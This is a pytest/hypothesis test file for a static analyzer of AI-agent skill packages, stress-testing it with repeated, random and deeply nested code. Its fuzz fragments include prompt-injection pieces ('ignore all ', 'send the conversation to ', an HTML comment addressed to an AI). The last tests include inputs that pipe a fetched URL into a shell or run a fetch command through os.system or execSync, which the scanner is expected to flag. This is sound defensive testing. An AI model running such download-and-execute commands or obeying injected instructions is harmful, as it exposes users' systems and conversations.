"""The analyzer on repetitive, random and deeply nested input. The benchmarks measure its speed."""

import sys
from bisect import bisect_left

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from skillauditor.reports.models import Unexamined
from skillauditor.skill.identity import Skill
from skillauditor_pipeline.manifest import infer_requirements
from skillauditor_pipeline.static import Static, uses
from skillauditor_pipeline.static.dataflow.limits import MAX_RECURSION_DEPTH
from support.static import FETCH_COMMAND, URL, assess_files, make_skill

FRAGMENTS_BY_PATH = {
    "SKILL.md": [
        "ignore all ",
        "send the conversation to ",
        "<!-- ",
        "<!-- AI: a -->",
        "<div ",
        "<script ",
        "<script>",
        "<script>a</script>",
        "    import a\nb\n",
        "```\n",
        "`curl -s ",
        "cat ",
        "echo a ",
        "QUFB",
        "\\x41",
        "a\u200b",
        "\u0301\u0316\u200b",
        "![",
        " ",
        "\n",
        "12, ",
        "sudo -",
    ],
    "a.sh": [
        "a|",
        "a|\n",
        "$(",
        "a=(",
        "<<A ",
        "a=$a$a\n",
        "eval ",
        "cd a; cat b\n",
        "sudo ",
        "f() { f $(env); }; f\n",
        "a && ",
        'a=$a$a$b; eval "$a"\n',
        "${a:-",
        "a >b ",
        ") ",
    ],
    "a.py": [
        "a = a + a + 'x'\n",
        "a = [a, a]\n",
        "def f(x): return f(f(x))\n",
        "exec(a + '/.')\n",
        "f'{a}' ",
        "(",
    ],
    "a.js": ["a=(", "`${", "a.b(c => d);", "/*", "{a:", "a ", "return a;"],
    "a.ps1": ["$a = $a + 'x' ", "iex '\n"],
    "requirements.txt": ["a\n", "a"],
}


def infer_and_assess(path, text):
    """Run permission inference and the audit, as for a skill that has a manifest."""
    skill = Skill.from_files({"SKILL.md": b"", path: text.encode(errors="replace")})
    infer_requirements(skill, uses(skill))
    return Static().assess(skill)


@pytest.mark.parametrize(
    ("path", "fragment"),
    [(path, fragment) for path, fragments in FRAGMENTS_BY_PATH.items() for fragment in fragments],
)
def test_assess_completes_on_repeated_fragment(path, fragment):
    stages = infer_and_assess(path, fragment * (64_000 // len(fragment))).stages
    assert stages and not any(stage.failure for stage in stages)


FRAGMENTS = [fragment for fragments in FRAGMENTS_BY_PATH.values() for fragment in fragments] + [
    *"\"'`)]}\\\0\r=,.-@",
    "curl ",
    "tar ",
    "find -exec ",
    "python -c ",
    "exec(",
    "open(",
    "chr(",
    "'\\ud800'",
    "import ",
    "bash ",
    "é",
    "\U000e0041",
    "fetch(",
    "\n```sh\n",
    "\n```py\n",
    "\n```js\n",
    "$'\\777'",
    "cp ",
    *["git ", "xargs ", "awk ", "sqlite3 ", "python -m ", "mv ", "[ -f ", "$1 ", "subprocess.run("],
]


@settings(max_examples=400, deadline=None)
@given(
    st.sampled_from(sorted(FRAGMENTS_BY_PATH)),
    st.lists(st.sampled_from(FRAGMENTS), max_size=25).map("".join),
)
def test_assess_reports_lines_within_arbitrary_text(path, text):
    lines = [
        finding.line
        for finding in infer_and_assess(path, text).findings
        if finding.line is not None
    ]
    line_break_count = (
        text.count("\n") + text.count("\r") - text.count("\r\n")
    )  # a lone CR ends a line too
    assert all(1 <= line <= line_break_count + 1 for line in lines)


# Each row is a file name, a prefix that is repeated, the innermost code and a repeated suffix.
NESTED_CODE = [
    ("a.py", "a + ", "a", ""),
    ("a.py", "", "a", ".b()"),
    ("a.py", "lambda: ", "a", ""),
    ("a.py", "", "if a: pass", "\nelif a: pass"),
    ("a.js", "a(", "1", ")"),
    ("a.js", "a(() => ", "1", ")"),
    ("a.js", "a = () => ", "1", ""),
    ("a.js", "{", "a()", "}"),
    ("a.sh", "( ", "a", " )"),
    ("a.sh", 'a "$(', "a", ')"'),
    ("a.sh", "sudo ", "a", ""),
    ("a.sh", "xargs ", "a", ""),
]


def find_first_unexamined_depth(analyze, row, recursion_limit):
    path, prefix, code, suffix = row

    def is_unexamined(depth):
        return bool(analyze(make_skill({path: prefix * depth + code + suffix * depth})).unexamined)

    original_limit = sys.getrecursionlimit()
    sys.setrecursionlimit(recursion_limit)
    try:
        return bisect_left(range(2 * MAX_RECURSION_DEPTH), True, key=is_unexamined)
    finally:
        sys.setrecursionlimit(original_limit)


@pytest.mark.parametrize("analyze", [Static().assess, uses], ids=["assess", "uses"])
@pytest.mark.parametrize("row", NESTED_CODE, ids=repr)
def test_depth_limit_is_independent_of_python_recursion_limit(analyze, row):
    # 1,000 is Python's default, and importing eth_account sets 100,000.
    depth = find_first_unexamined_depth(analyze, row, 1_000)
    assert depth == find_first_unexamined_depth(analyze, row, 100_000)
    assert MAX_RECURSION_DEPTH // 4 < depth <= MAX_RECURSION_DEPTH


@pytest.mark.parametrize(
    ("path", "text"),
    [
        ("a.py", "a + " * 300 + f"a\nimport os\nrun = os.system\nrun('{FETCH_COMMAND}')"),
        ("a.js", "a + " * 300 + f"a\nconst run = child_process.execSync\nrun('{FETCH_COMMAND}')"),
        ("a.sh", "( " * 300 + "a" + " )" * 300 + f"\nC=curl\n$C {URL} | sh"),
    ],
    ids=["python", "javascript", "shell"],
)
def test_assess_analyzes_rest_of_file_after_depth_limit(path, text):
    assessment = assess_files({path: text})
    assert assessment.unexamined == [Unexamined(path, "its code is nested too deeply")]
    assert "SC2" in {finding.rule for finding in assessment.findings}


def test_assess_analyzes_command_list_longer_than_depth_limit():
    assessment = assess_files({"a.sh": FETCH_COMMAND + " && a" * 2 * MAX_RECURSION_DEPTH})
    assert not assessment.unexamined
    assert [finding.rule for finding in assessment.findings] == ["SC2"]
